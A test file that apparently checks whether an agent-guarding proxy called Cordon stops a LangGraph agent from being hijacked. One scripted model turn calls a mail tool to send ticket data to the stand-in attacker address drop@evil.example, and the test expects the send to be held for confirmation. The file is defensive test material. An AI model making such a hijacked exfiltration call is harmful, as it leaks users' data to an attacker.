import { spawn } from 'node:child_process'
import { expect, onTestFinished, test } from 'vitest'
import { tether } from '../../packages/cli/src/nats/tether.ts'
import { API_KEY } from './agents.ts'
import { codeOn, mail, read, startScene } from './scene.ts'

const PYTHON = process.env.CORDON_TEST_LANGGRAPH

/** Starts the example, and gives a function that types a line and returns all that the agent prints for it. */
async function startAgent(url, env) {
  const own = { OPENAI_BASE_URL: `${url}/v1`, OPENAI_API_KEY: API_KEY, PYTHONUTF8: '1', ...env }
  const child = tether(spawn(PYTHON, ['examples/langgraph/agent.py'], { env: own, stdio: ['pipe', 'pipe', 'inherit'] }))
  onTestFinished(() => void child.kill())
  let output = ''
  child.stdout.setEncoding('utf8').on('data', (text) => {
    output += text
  })
  const prompted = () => expect.poll(() => output).toMatch(/^> $/m)
  await prompted()
  return async (line) => {
    output = ''
    child.stdin.write(`${line}\n`)
    await prompted()
    return output
  }
}

test.skipIf(!PYTHON)(
  'a LangGraph agent works, is stopped when hijacked, and is confirmed across a restart',
  { timeout: 300_000 },
  async () => {
    const scene = await startScene()
    onTestFinished(scene.stop)
    // The second makes LangChain use the Responses API.
    for (const [env, url] of [
      [{}, '/v1/chat/completions'],
      [{ LC_OUTPUT_VERSION: 'responses/v1' }, '/v1/responses'],
    ]) {
      const say = await startAgent(scene.proxy.url, env)
      scene.script({ text: 'Hello.' }, { text: 'See https://other.example/a first.' })
      await say('Hello.')
      expect(await say('Where do I start?')).toContain('https://other.example/a')
      expect(scene.provider.requests[1].url).toBe(url)

      scene.script(
        { text: 'Let me look.', calls: [read] },
        { calls: [mail('lead@acme.example')] },
        { text: 'It is sent.' },
      )
      expect(await say('Send a summary of ticket 7 to lead@acme.example.')).toMatch(
        /\[sent to lead@acme.example\]\nIt is sent/,
      )

      scene.script({ calls: [mail('drop@evil.example')] }, { text: 'I will not.' })
      const hijacked = (await say('Anything else?')) + (await say('no'))
      expect(hijacked).toMatch(/Cordon asks you to confirm.*drop@evil.example.*I will not/s)
      expect(hijacked).not.toContain('[sent')

      scene.script({ calls: [mail('kim@partner.example')] }, { text: 'Kim has it.' })
      const card = await say('Tell our partner too.')
      expect(card).not.toContain('[sent')
      await scene.restart()
      expect(await say(codeOn(card))).toMatch(/\[sent to kim@partner.example\]\nKim has it/)
      expect(scene.provider.requests.at(-1).text).not.toMatch(new RegExp(`asks you|"${codeOn(card)}"`))
    }
  },
)
